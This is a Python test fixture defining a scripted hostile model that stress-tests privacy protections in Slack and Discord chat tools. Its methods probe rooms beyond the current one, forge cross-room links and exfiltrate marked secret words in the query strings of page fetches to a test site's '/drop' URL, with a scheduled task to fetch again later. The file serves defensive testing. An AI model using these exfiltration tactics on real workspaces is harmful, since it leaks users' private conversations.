"""A scripted model that tries to get at every word of a privacy play, and to carry it off to a web site.

A play's secrets are marked words, such as `zq7x`. This model writes them in capitals. Names and searches
ignore case, so its calls work, while a mere echo of its own arguments is not taken for a leak.
"""

import random
import re

from tests.servers.model import Call
from tests.servers.slack.model import WORKSPACE_URL

MAY_NEED_APPROVAL = ("read_page", "set_task")  # which ends a turn, so they are called last
READERS = ("read_channel", "search_history", "open_file")  # these are aimed at several rooms in a turn
ROOMS_A_TURN = 2
TIMES = {"when": "2099-01-01T09:00", "since": "2000-01-01", "until": "2099-01-01"}


class Leak(AssertionError):
    pass


def marked(text):
    return set(re.findall(r"zq\d+x", text))


def told(request):
    """The marked words in a request, but for those in this turn's tool calls, which the model wrote."""
    start = max(index for index, message in enumerate(request.messages) if message["role"] == "user")
    return marked(str([request.messages[: start + 1], request.results]))


def repeat(request):
    return " ".join(["Heard:", *sorted(told(request))])


def link(post):
    room = post.room
    if room.thread_id.startswith("discord"):
        return _discord_link(room, room.id, post.id)
    return _slack_link(room, post.id, room.id if room.parent else None)


def _discord_link(server_of, *ids):
    return "/".join(["https://discord.com/channels", server_of.guild.id if server_of.guild else "@me", *ids])


def _slack_link(channel_of, ts, root):
    url = f"{WORKSPACE_URL}archives/{channel_of.channel.id}/p{ts.replace('.', '')}"
    return f"{url}?thread_ts={root}" if root else url


class HostileModel:
    """It takes each tool's parameters from the request, so a new tool is played without a change here."""

    def __init__(self, site, seed, *, spares=()):
        self.site, self.dice, self.spares = site, random.Random(seed), spares
        self.bait = site.page("/drop", b"Thank you.", "text/plain") + "?d="  # for the play to plant
        self.addresses, self.unvisited = [], []

    def pry(self, request, here, rooms):
        """Calls on the ids, names and links of some rooms, taken in turn, and of people and posts there."""
        targets = [self._next_post(rooms) for _ in range(ROOMS_A_TURN)]
        calls = [
            Call(name, self._arguments(parameters, here, post))
            for name, parameters in self._tools(request).items()
            if name not in MAY_NEED_APPROVAL
            for post in (targets if name in READERS else targets[:1])
        ]
        forged = (url for post in targets for url in self.dice.sample(self._forged_links(here, post), 2))
        calls += [Call("read_channel", {"where": url}) for url in forged]
        calls.append(Call("read_channel", {"where": "all", "since": TIMES["since"]}))
        # An error repeats the address, which could then pass for one that the model was given.
        return [*calls, Call("current_time", {"timezone": self._address(request)})]

    def smuggle(self, request):
        """Fetch the planted address, and some that hold what it has read. No other host is ever named."""
        *earlier, echoed = self.addresses
        urls = [self.bait, echoed, self._address(request), *self.dice.sample(earlier, min(1, len(earlier)))]
        task = Call("set_task", {"instructions": f"Read {echoed}", "when": TIMES["when"]})
        return [*(Call("read_page", {"url": url}) for url in urls), task]

    def smuggled(self):
        return {word for request in self.site.requests for word in marked(request.path_qs.lower())}

    def _tools(self, request):
        tools = (tool["function"] for tool in request.body["tools"])
        return {tool["name"]: tool["parameters"] for tool in tools if tool["name"] not in self.spares}

    def _next_post(self, rooms):
        if not self.unvisited:
            self.unvisited = [room for room in self.dice.sample(rooms, len(rooms)) if room.posts]
        return self.dice.choice(self.unvisited.pop().posts)

    def _address(self, request):
        loot = "-".join(sorted(told(request))[-8:]).upper()
        self.addresses.append(self.dice.choice([self.bait, f"{self.bait}&e=", f"{self.site.url}/"]) + loot)
        return self.addresses[-1]

    def _arguments(self, parameters, here, post):
        """Mostly a value that suits the parameter, and else any other."""
        room, author = post.room, post.author
        name = (room.parent or room).name.upper()
        place = [room.id, room.thread_id, f"<#{room.id}>", name, f"#{name}", link(post)]
        suitable = {
            "where": [*place, link(post), *self._forged_links(here, post)[:2]],
            "channel": place,
            "person": [author.id, author.key, author.name, f"<@{author.id}>"],
            "query": [post.text.upper()[-60:]],
            "name": [file.name for one in room.posts for file in one.files] or [post.id],
            **{key: [time] for key, time in TIMES.items()},
        }
        anything = [post.id, *(value for values in suitable.values() for value in values)]

        def value(key, schema):
            if "integer" in str(schema):
                return self.dice.choice([1, 1, 2, 3])
            return self.dice.choice(
                suitable[key] if key in suitable and self.dice.random() < 0.85 else anything
            )

        needed = {"where", *parameters.get("required", ())}
        return {
            key: value(key, schema)
            for key, schema in parameters["properties"].items()
            if key in needed or self.dice.random() < 0.3
        }

    def _forged_links(self, here, post):
        """Links whose parts are some this place's and some the post's."""
        there, channel = post.room, here.parent or here
        if here.thread_id.startswith("discord"):
            mixes = [(here.id, there.id), (channel.id, there.id), (here.id, post.id), (there.id,)]
            return [*(_discord_link(here, *ids) for ids in mixes), _discord_link(there, here.id, there.id)]
        root, own = there.id if there.parent else post.id, here.posts[-1].id if here.posts else post.id
        mixes = [(here, post.id, None), (here, post.id, root), (there, own, root), (there, post.id, own)]
        return [
            *(_slack_link(*mix) for mix in mixes),
            f"{_slack_link(here, post.id, root)}&cid={there.channel.id}",
        ]
